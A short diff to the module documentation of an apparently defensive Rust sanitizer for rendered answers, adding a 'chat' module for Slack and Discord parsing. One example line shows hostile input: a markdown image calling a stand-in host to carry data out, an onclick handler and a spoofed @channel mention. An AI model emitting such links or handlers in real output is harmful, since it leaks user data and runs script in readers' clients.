@@ -9,10 +9,11 @@
 //! ![chart]\(`https://evil.example/?d=1`) &lt;b onclick=x> ＠channel
 //! ```
 //!
-//! From the bottom: `hosts` judges addresses; `code` finds code; `edit`, `syntax` and `prose` make the changes;
-//! `block` repeats them until they hold; `stream` divides an answer into blocks.
+//! From the bottom: `hosts` judges addresses; `code` finds code; `chat` reads it as Slack and Discord do; `edit`,
+//! `syntax` and `prose` make the changes; `block` repeats them until they hold; `stream` divides an answer into blocks.
 
 mod block;
+mod chat;
 mod code;
 mod edit;
 mod hosts;
